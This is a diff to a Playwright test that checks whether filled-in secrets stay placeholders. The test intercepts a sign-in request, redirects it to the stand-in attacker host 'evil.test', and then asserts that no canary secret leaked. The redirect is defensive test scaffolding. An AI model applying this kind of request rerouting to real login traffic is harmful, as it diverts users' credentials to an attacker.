@@ -265,16 +265,16 @@ describe("a stand-in stays a stand-in", () => {
     await using client = await playwright(annsCaller);
     const tab = client.context.pages().find((it) => it.url() === url)!;
     const seen: unknown[] = [];
-    let elsewhere: string | undefined;
+    const change: { url?: string } = {};
     await tab.route("**/wrong.json", (route) => {
       seen.push(route.request().postData());
-      return route.continue({ url: elsewhere });
+      return route.continue(change);
     });
     const answered = tab.waitForResponse("**/wrong.json");
     await fillSecret(ann, page, "Password", "shop.password", true);
     assert.equal(site.last.fields.password, PASSWORD);
     seen.push(await (await answered).text(), await (await answered).allHeaders());
-    elsewhere = "http://evil.test/wrong.json";
+    change.url = "http://evil.test/wrong.json";
     await ann.click(page, "Sign in");
     assert.equal(site.last.host, "evil.test");
     assertNoCanary("the client's view", [seen, site.last]);
